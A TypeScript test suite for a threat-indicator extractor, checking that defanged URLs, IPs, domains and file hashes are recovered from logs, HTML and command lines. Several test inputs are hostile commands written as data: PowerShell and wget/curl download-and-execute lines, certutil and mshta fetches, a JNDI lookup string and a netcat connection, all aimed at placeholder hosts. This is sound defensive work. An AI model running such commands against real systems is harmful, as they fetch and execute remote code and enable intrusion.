import { MAX_CHUNK_LENGTH } from '../../../nodes/shared/indicators/parse/chunks';
import { fc } from '../../support/seeded';
import { indicator, webLink } from './arbitraries';
import { extract, extractFromItem, HEX32, MD5, SHA1, SHA256, valuesOf } from './extraction';

const r = String.raw;
const hex = (text: string) => Buffer.from(text).toString('hex').toUpperCase();
const table = (rows: Array<[string, ...string[]]>) =>
	test.each(rows.map(([text, ...expected]) => [text, expected] as const))(
		'%s',
		async (text, expected) => expect(await extract(text)).toEqual(expected),
	);

describe('defanging', () => {
	table([
		[r`http://bad\.example/a`, 'http://bad.example/a'],
		['http://bad[.example/a', 'http://bad.example/a'],
		['hxxp://bad dot example/a', 'http://bad.example/a'],
		['hxxp://a dot bad dot example/a', 'http://a.bad.example/a'],
		[r`bad\.example www\.b\.example`, 'bad.example', 'www.b.example'],
		['192.0.2.]7 192[.0[.2[.8', '192.0.2.7', '192.0.2.8'],
		['a@bad DOT example', 'a@bad.example'],
		[
			'a AT bad DOT example, www dot b dot example, 192 dot 0 dot 2 dot 7',
			'a@bad.example',
			'www.b.example',
			'192.0.2.7',
		],
		[r`C:\Temp\.cache C:\Users\John Smith\.aws $HOME\.aws`],
		['the dot com era, the DOT is closed, look at the dot com era'],
		['hxxps//bad[.]example/a', 'https://bad.example/a'],
		['https:// bad.example/a', 'https://bad.example/a'],
		[
			r`hxxps:/a[.]example/a hxxps:\\b[.]example/a hxxp[s]://c[.]example/a`,
			'https://a.example/a',
			'https://b.example/a',
			'https://c.example/a',
		],
		[r`hxxps[:]\/\/bad[.]example\/a`, 'https://bad.example/a'],
		['h[tt]ps://bad[.]example/a', 'https://bad.example/a'],
		['links open with https:// and end anywhere'],
		[
			'https://web.example/2020/http:/bad.example/a',
			'https://web.example/2020/http:/bad.example/a',
			'http://bad.example/a',
		],
		['http://bad。example/a', 'http://bad.example/a'],
		['http://192。0。2。7/a', 'http://192.0.2.7/a'],
		[
			'请访问http://bad.example。然后 http://b.example。Then',
			'http://bad.example/',
			'http://b.example/',
		],
		['hxxp://hxxp://bad[.]example/a', 'http://bad.example/a'],
		['http://hxxps://bad[.]example/a', 'https://bad.example/a'],
	]);

	test('an indicator defanged in any known way comes back', async () => {
		const dot = fc.constantFrom(
			'[.]',
			'(.)',
			'{.}',
			'[dot]',
			' [dot] ',
			'(DOT)',
			'[[.]]',
			'\\.',
			'[.',
			'.]',
		);
		const scheme = fc.constantFrom(
			'hxxp$1://',
			'hXXp$1[:]//',
			'hxxp$1[://]',
			'hxxp$1//',
			'http$1:// ',
			'hxxp://hxxp$1://',
		);
		await fc.assert(
			fc.asyncProperty(indicator, dot, scheme, async (value, written, opening) => {
				fc.pre(!value.includes('://['));
				const [head, rest = ''] = value.split(/(?<=\w)(?=\/[^/])/, 2);
				const defanged = head.replaceAll('.', written).replace(/^http(s?):\/\//, opening);
				expect(await extract(`Seen: ${defanged}${rest && value.slice(head.length)} today`)).toEqual(
					[value],
				);
			}),
			{ numRuns: 1000 },
		);
	});
});

describe('where a URL ends', () =>
	table([
		[
			'<https://bad.example/a,b.example> <https://b.example/a.>',
			'https://bad.example/a,b.example',
			'https://b.example/a.',
		],
		[
			'<https://a.example/a|see this> <https://b.example/a|c.example>',
			'https://a.example/a',
			'https://b.example/a',
			'c.example',
		],
		[
			'<a href="https://a.example/a)"><img src=\'https://b.example/*\'> "https://c.example/a."',
			'https://a.example/a)',
			'https://b.example/*',
			'https://c.example/a',
		],
		['Url: [https://bad.example/a],Action: [Block]', 'https://bad.example/a'],
		['URL: http://bad.example/a,Payload URL: ,Size: 5', 'http://bad.example/a'],
		['iwr http://bad.example/a.ps1;iex $x', 'http://bad.example/a.ps1'],
		[
			'wget http://a.example/x;./x; curl http://b.example/y&&sh y',
			'http://a.example/x',
			'http://b.example/y',
		],
		[
			"IEX(New-Object Net.WebClient).DownloadString('http://bad.example/a');",
			'http://bad.example/a',
		],
		['url=http://bad.example/a,action=block', 'http://bad.example/a'],
		['a=1;url=http://bad.example/a?x=1;action=block', 'http://bad.example/a?x=1'],
		['url=http://bad.example/a;jsessionid=1', 'http://bad.example/a;jsessionid=1'],
		['https://bad.example/w=1,h=2/a[0]=(1)', 'https://bad.example/w=1,h=2/a[0]=(1)'],
		['see https://bad.example/a|b now', 'https://bad.example/a|b'],
		['https://bad.example/css?family=A|B|C', 'https://bad.example/css?family=A|B|C'],
		['|https://bad.example/a|blocked|', 'https://bad.example/a'],
		['https://bad.example/a|200|GET', 'https://bad.example/a'],
		['12:00|GET|https://bad.example/a?x=1|200', 'https://bad.example/a?x=1'],
		['time=1|resource=http://bad.example/a|action=Prevent', 'http://bad.example/a'],
		[
			'CEF:0|V|P|1|2|Blocked http://a.example/x|5|request=http://b.example/a|b act=x',
			'http://a.example/x',
			'http://b.example/a|b',
		],
		['${jndi:ldap://bad.example:1389/a}x', 'ldap://bad.example:1389/a'],
		['background:url(https://bad.example/a.png);color:red', 'https://bad.example/a.png'],
	]));

describe('notations', () => {
	table([
		['A (3)bad(7)example(0)', 'bad.example'],
		['(3)www[C010](3)bad(7)example(0) (4)bad(7)example(0)', 'www.bad.example'],
		['src=2001:db8:1:2:3:4:5:6:8443', '[2001:db8:1:2:3:4:5:6]:8443'],
		['192.000.002.010', '192.0.2.10'],
		['http://192.000.002.010/a', 'http://192.0.2.8/a'],
		['1.000.000.000 or 100.000.000.000 on 01.02.03.04'],
		...['\x1b', r`\u001b`, '#033', r`\033`, r`\x1b`, '^['].map((escape): [string, string] => [
			`${escape}[1;31m192.0.2.7${escape}[0m`,
			'192.0.2.7',
		]),
		['Connected to peer.example/192.0.2.7:443', 'peer.example', '192.0.2.7:443'],
		['peer.example/[2001:db8:0:0:0:0:0:7]:443', 'peer.example', '[2001:db8::7]:443'],
		[
			'https://a.example/192.0.2.7 b.example/192.0.2.7/a',
			'https://a.example/192.0.2.7',
			'http://b.example/192.0.2.7/a',
		],
		['2001:db8::7.443 ::ffff:192.0.2.7', '[2001:db8::7]:443', '192.0.2.7'],
		['bad.example.https 192.0.2.7.https', 'bad.example', '192.0.2.7:443'],
		['IP a.co.uk.51234 > b.co.uk.ssh: Flags [S]', 'a.co.uk', 'b.co.uk'],
		['IP a.example > 192.0.2.7: ICMP echo request', 'a.example', '192.0.2.7'],
		[`proctitle=${hex('curl\0-s\0http://bad.example/a')}`, 'http://bad.example/a'],
		[`argc=3 a0="sh" a1="-c" a2=${hex('nc 192.0.2.7 443')}`, '192.0.2.7'],
		['{"saddr":"020001BBC00002070000000000000000"}', '192.0.2.7:443'],
		['saddr=020001BBC00002070000000000000000', '192.0.2.7:443'],
		['PTR 7.2.0.192.in-addr.arpa', '192.0.2.7'],
		['http://例子.example/a', 'http://xn--fsqu00a.example/a'],
		['见http://www.例子.example了解', 'http://www.xn--fsqu00a.example/'],
		['例子[.]example', 'xn--fsqu00a.example'],
		['访问bad[.]example，然后', 'bad.example'],
		['http://-a.bad.example/x b-.bad.example', 'http://-a.bad.example/x', 'b-.bad.example'],
		[`https://files.example/get/${SHA256}`, `https://files.example/get/${SHA256}`, SHA256],
		[
			`https://files.example/?md5=${MD5}&s=${HEX32}`,
			`https://files.example/?md5=${MD5}&s=${HEX32}`,
			MD5,
		],
		[
			`https://a.example/u/${HEX32}?token=${SHA256}`,
			`https://a.example/u/${HEX32}?token=${SHA256}`,
		],
		[`${SHA256}.zip ${MD5}.zip`, SHA256, MD5],
		['<a href="https://bad.exa\r\nmple/a">', 'https://bad.example/a'],
		["<a class=x\nHREF = ' ht&#9;tps://bad.example/my file'>", 'https://bad.example/my%20file'],
		['https://bad.exa<wbr>mple/a', 'https://bad.example/a'],
		[
			'<a href="https&colon;//bad&#0000046example/?a&equals;1&amp;amp;b">',
			'https://bad.example/?a=1&amp;b',
		],
		['tftp://192.0.2.7/a sftp://bad.example/a', 'tftp://192.0.2.7/a', 'sftp://bad.example/a'],
		['ldap://bad.example:1389/a', 'ldap://bad.example:1389/a'],
		[
			'gopher://a.example/a postgres://me:secret@b.example/db file://192.0.2.7/a.zip',
			'a.example',
			'b.example',
			'192.0.2.7',
		],
	]);

	test('a link written in character references comes back', async () => {
		const reference = fc.constantFrom<(code: number) => string>(
			(code) => `&#${code};`,
			(code) => `&#x${code.toString(16)};`,
			(code) => `&#000${code}`,
		);
		await fc.assert(
			fc.asyncProperty(webLink, reference, async (url, write) => {
				const written = [...url].map((sign) => write(sign.charCodeAt(0))).join('');
				expect(await extract(`<a href="${written}">${written}</a>`)).toEqual([url]);
			}),
		);
	});
});

describe('lookalikes', () =>
	table([
		['{"process.name":"x","site.id":"7","app.kubernetes.io/name":"y"}'],
		[
			`{"192.0.2.7":1,"${MD5}":2,"http://bad.example/a":3}`,
			'192.0.2.7',
			MD5,
			'http://bad.example/a',
		],
		['process.name=x site.id=7\nhost.name: y'],
		['{"user":"j.green","cmd":"$wc.download($u)"}'],
		[
			'{"user":{"id":"7","name":"j.green"},"owners":["a.green", "b.green"],"host":"bad.example"}',
			'bad.example',
		],
		['user=a@corp.example user=j[.]green', 'j.green'],
		[r`CORP\j.green C:\Users\j.green\a /home/j.green/a`],
		['Account Name:\t\tj.green <Data Name="TargetUserName">j.green</Data>'],
		[
			'res.download(x) a.example(192.0.2.7) b.example(blocked)',
			'a.example',
			'192.0.2.7',
			'b.example',
		],
		[
			'System.Net WScript.Shell ASP.NET Process.Run com.android.chrome it failed.It was Bad.Example',
			'bad.example',
		],
		['invoice.zip', 'invoice.zip'],
		['Start proc com.tencent.mm; mapred.task.id is deprecated'],
		['com.secure-login.mm com.bad.ru', 'com.secure-login.mm', 'com.bad.ru'],
		['console.info("x"); a = e.target.id; {"field":"host.name"}'],
		['at a.B.c(Socket.java:589), File "app.py", libssl.so'],
		['Trojan.Win32.Agent.abc Backdoor.Linux.Mirai.ba Trojan:Win32/Emotet.PA!MTB'],
		[`file_id: ${MD5} dev_hash=${SHA256}`, MD5, SHA256],
		['user=bad.example host=bad.example bad.example/a', 'bad.example', 'http://bad.example/a'],
		['filename="invoice.zip"; chmod +x run.sh; /Applications/Mail.app/Contents'],
		[`IMPHASH=${HEX32} ja3=${HEX32} JA3S hash: ${HEX32} Thumbprint: ${SHA1}`],
		[`request_id=${HEX32} {"id":"${SHA256}"} valid=${MD5}`, MD5],
		[`{"customerIDString":"${HEX32}","machineId":"${SHA1}","ids":["${SHA256}","${HEX32}"]}`],
		[`detection_id=ldt:${HEX32}:7 "CompositeId":"${HEX32}:ind:${HEX32}:1-2" uid=${HEX32}.7`],
		[`Malware id: ${MD5} id=sha256:${SHA256} sha1_id=${SHA1}`, MD5, SHA256, SHA1],
		[`id=7,${MD5} android=${SHA1} id: 4 ${SHA256}`, MD5, SHA1, SHA256],
		['IP version 192.0.2.7', '192.0.2.7'],
		['{"uname_after":"first.name"} userNameOld=j.green src.process.pid=4'],
		[r`{"cmd":"${'\\/a'.repeat(3000)}","src.process.pid":7,"tgt.file.link":"\/b"}`],
		[[32, 40, 64].map((length) => '0'.repeat(length)).join(' ')],
		['FileVersion: 10.0.2.7, version 1.2.3.4, Firefox/3.6.2.1 HIER_DIRECT/192.0.2.7', '192.0.2.7'],
		['wwn 20:00:00:25:b5:00:00:0f'],
		['Message-ID: <abc@mx.corp.example>\nReferences: <a@b.example>\n <c@d.example>'],
		['References: <https://bad.example/a>', 'https://bad.example/a'],
		[
			'<!DOCTYPE html PUBLIC "-//X//EN" "http://w3.example/a.dtd"><html xmlns="http://w3.example/x" xmlns:o=\'http://o.example/\'>',
		],
		[
			'<style>td.top, a.link:hover{background:url(https://bad.example/a)}</style>b.example',
			'https://bad.example/a',
			'b.example',
		],
	]));

describe('secrets', () => {
	test.each([
		'Authorization: Bearer @',
		'curl -H "Authorization: token @"',
		'{"authorization":"Splunk @"}',
		'Cookie: theme=dark; a=@; b=@',
		'X-Hub-Signature-256: sha256=@',
		'Pay-Signature: t=1700000000,v1=@',
		'traceparent: 00-@-01',
		'auth=@ pwd=@ aws_secret_key=@ ntlm_hash: @',
		'api_key=sk_live_@ token=@.@',
		'tool --api-key @ --password "@"',
	])('%s', async (text) => {
		for (const digits of [HEX32, SHA1, SHA256, HEX32.repeat(3)])
			expect(await extract(text.replaceAll('@', digits))).toEqual([]);
	});

	table([
		[`admin:500:${HEX32}:${HEX32}:::`],
		[`token=${MD5} md5=${MD5}`, MD5],
		[`cookie=a auth=ok fileHash=${MD5} bypass: ${SHA1} key=${SHA256}.exe`, MD5, SHA1, SHA256],
		[`Attachment hash: ${MD5} content_hash=${SHA1} file_key=${SHA256}`, MD5, SHA1, SHA256],
	]);
});

describe.each(['example', 'onion', 'top', 'xyz'])('a name that ends in .%s', (ending) => {
	const capitalised = ending[0].toUpperCase() + ending.slice(1);
	test.each([
		["Connection to '@': blocked"],
		['Top domains: "@": 40 hits'],
		['Hits: "x": 4, "@": 40, "y": 2'],
		['@=1'],
		['@(Tor)'],
		['@ {x}'],
		['{"alertDisplayName":"@ was contacted"}'],
		[r`crumb=location:\\@\s`],
		[r`first line\n@`],
		['document.@', 'document.'],
		['com.@', 'com.'],
	])('%s', async (...[text, labels = '']) =>
		expect(await extract(text.replace('@', `bad.${ending}`))).toEqual([`${labels}bad.${ending}`]),
	);

	test('with capitals', async () =>
		expect(await extract(`Bad.${capitalised}`)).toEqual([`bad.${ending}`]));

	test('but not as the key of an object', async () =>
		expect(await extract(`{\n  "a.${ending}": 1,\n  'b.${ending}': None}`)).toEqual([]));
});

describe('commands, links and paths', () =>
	table([
		['certutil -f https://files.example/u/a.exe&start a.exe', 'https://files.example/u/a.exe'],
		['mshta http://a.example/a.hta&exit', 'http://a.example/a.hta'],
		['curl http://a.example/a&&start a', 'http://a.example/a'],
		['GET http://a.example/r&d 200', 'http://a.example/r&d'],
		['http://a.example/?f=a.exe&start now', 'http://a.example/?f=a.exe&start'],
		['http://a.example/a.exe&id=1', 'http://a.example/a.exe&id=1'],
		['09:00,bob,https://files.example/u/a.exe,200,allowed', 'https://files.example/u/a.exe'],
		['09:00;bob;https://files.example/u/a.exe;200;allowed', 'https://files.example/u/a.exe'],
		[r`<a href="https://bad.example\a.exe">`, 'https://bad.example/a.exe'],
		[r`<a href="https:/\bad.example\u\a">`, 'https://bad.example/u/a'],
		['<a title="a>b" href="https://bad.exa\nmple/a">', 'https://bad.example/a'],
		['HIER_DIRECT/192.0.2.0', '192.0.2.0'],
		['"bad.example/a": blocked', 'http://bad.example/a'],
		[r`seen\r\na.example\nworse.example\n192.0.2.7`, 'a.example', 'worse.example', '192.0.2.7'],
		[r`\\nas.example\new\notes.md`, 'nas.example'],
		[r`C:\My Sites\nas.example`, 'nas.example'],
		[r`CORP\nas.example corp\nancy.green docs\notes.md`, 'nas.example'],
	]));

describe('logs', () =>
	table([
		[
			r`<134>Jan 5 10:00:00 fw CEF:0|Vendor|Proxy|10.1.2.3|100|Blocked|5|src=192.0.2.1 suser=CORP\\j.green request=http://bad.example/a?x\=1&y\=2 act=block fname=invoice.zip fileHash=${MD5} msg=seen\nb.example`,
			'192.0.2.1',
			'http://bad.example/a?x=1&y=2',
			MD5,
			'b.example',
		],
		[
			'LEEF:2.0|Vendor|Proxy|1.0|Block|^|url=http://bad.example/a?x=1^usrName=j.green^dst=192.0.2.7',
			'http://bad.example/a?x=1',
			'192.0.2.7',
		],
		[
			'LEEF:1.0|Vendor|Proxy|1.0|Block|url=http://bad.example/a\tcat=malware',
			'http://bad.example/a',
		],
		[r`{\x22u\x22:\x22bad.example\x22}`, 'bad.example'],
		[
			r`192.0.2.1 - j.green [05/Jan/2026:10:00:00 +0000] "POST /index.php HTTP/1.1" 200 5 "https://a.example/" "Mozilla/5.0 Chrome/120.0.0.0" "{\x22user\x22:\x22j.green\x22,\x22u\x22:\x22http:\x5C/\x5C/b.example\x5C/x\x22}"`,
			'192.0.2.1',
			'https://a.example/',
			'http://b.example/x',
		],
		[
			'1700000000.123 5 192.0.2.1 TCP_TUNNEL/200 39 CONNECT bad.example:443 j.green HIER_DIRECT/198.51.100.2 -',
			'192.0.2.1',
			'bad.example',
			'198.51.100.2',
		],
		[
			r`level=warn msg="seen\nbad.example\t192.0.2.7" path="C:\\temp\\report.zip"`,
			'bad.example',
			'192.0.2.7',
		],
		[
			'GET /x?cmd=wget%20http%3A%2F%2F192.0.2.7%2Fa.sh%3Bchmod%20777%20a HTTP/1.1',
			'http://192.0.2.7/a.sh',
		],
		['GET /shell?cd+/tmp;wget+http://192.0.2.7/a;sh+/tmp/a HTTP/1.1', 'http://192.0.2.7/a'],
		[
			'Received: from a.example (192.0.2.7) with Microsoft SMTP Server (version=TLS1_2) id 15.20.71.12',
			'a.example',
			'192.0.2.7',
		],
		['sshd[7]: Failed password for invalid user j.green from 192.0.2.7 port 22 ssh2', '192.0.2.7'],
		[
			'postfix/smtpd[7]: client=mx.bad.example[192.0.2.7] message-id=<1@mx.bad.example> from=<a@bad.example>',
			'mx.bad.example',
			'192.0.2.7',
			'a@bad.example',
		],
		[
			'named[7]: client @0x7f 192.0.2.1#53421 (bad.example): query: bad.example IN A +E(0)',
			'192.0.2.1',
			'bad.example',
		],
		[
			r`Image: C:\Users\j.green\x64\a.exe FileVersion: 6.1.0.2 User: CORP\j.green Hashes: SHA1=${SHA1},MD5=${MD5},SHA256=${SHA256},IMPHASH=${HEX32} QueryResults: type:  5 cdn.example;::ffff:192.0.2.7;`,
			SHA1,
			MD5,
			SHA256,
			'cdn.example',
			'192.0.2.7',
		],
		[
			'#fields\tts\tid.orig_h\thost\n1700000000.123456\t192.0.2.1\t51000\tbad.example\t/a.php\t(empty)\t-',
			'192.0.2.1',
			'bad.example',
		],
		[
			r`{"src_ip":"192.0.2.1","tls":{"sni":"bad.example","ja3":{"string":"771,4865","hash":"${HEX32}"}},"fileinfo":{"filename":"\/a.zip","md5":"${MD5}"}}`,
			'192.0.2.1',
			'bad.example',
			MD5,
		],
		[
			'[**] [1:2000:3] ET MALWARE Domain (bad .example) [**] {TCP} 192.0.2.1:51000 -> 198.51.100.2:80',
			'192.0.2.1:51000',
			'198.51.100.2:80',
		],
		[
			'devname="FG" user="j.green" srcip=192.0.2.1 hostname="bad.example" url="https://bad.example/a,b" action="blocked"',
			'192.0.2.1',
			'bad.example',
			'https://bad.example/a,b',
		],
		[
			r`1,2026/01/05 10:00:00,THREAT,url,192.0.2.1,198.51.100.2,rule,corp\j.green,,ssl,"bad.example/a",(9999),malware`,
			'192.0.2.1',
			'198.51.100.2',
			'http://bad.example/a',
		],
		[
			'1/5/2026 10:00:00 AM 0A3C PACKET  000001D2 UDP Rcv 192.0.2.1  a1b2   Q [0001   D   NOERROR] A      (3)bad(7)example(0)',
			'192.0.2.1',
			'bad.example',
		],
		[
			'%ASA-6-302013: Built for outside:198.51.100.2/443 (198.51.100.2/443) to inside:192.0.2.1/51000',
			'198.51.100.2',
			'192.0.2.1',
		],
		[
			JSON.stringify({
				cid: HEX32,
				device: { device_id: HEX32, agent_version: '7.1.2.3' },
				user_name: 'j.green',
				filepath: r`C:\temp\notes.md`,
				cmdline: 'powershell -c "iwr http://bad.example/a.ps1|iex"',
				sha256: SHA256,
			}),
			'http://bad.example/a.ps1',
			SHA256,
		],
		[
			JSON.stringify({ message: JSON.stringify({ user: 'j.green', 'host.name': 'bad.example' }) }),
			'bad.example',
		],
	]));

describe('long texts', () => {
	test.each([' ', '\n', ',', '","'])(
		'no indicator is cut where chunks meet, between %j',
		async (between) => {
			const values = Array.from({ length: 4000 }, (_, at) => `https://h${at}.example/a`);
			expect(await extract(values.join(between))).toEqual(values);
		},
	);

	test.each(['', ' title="a>b"'])(
		'nor is a link with a line break in it, after %j',
		async (title) => {
			const text = `${' '.repeat(MAX_CHUNK_LENGTH - 28 - title.length)}<a${title} href="https://bad.exa\nmple/a">`;
			expect(await extract(text)).toEqual(['https://bad.example/a']);
		},
	);

	test('the search stops at the limit', async () =>
		expect(valuesOf(await extractFromItem('a.example a.example b.example c.example', 2))).toEqual([
			'a.example',
			'b.example',
		]));
});
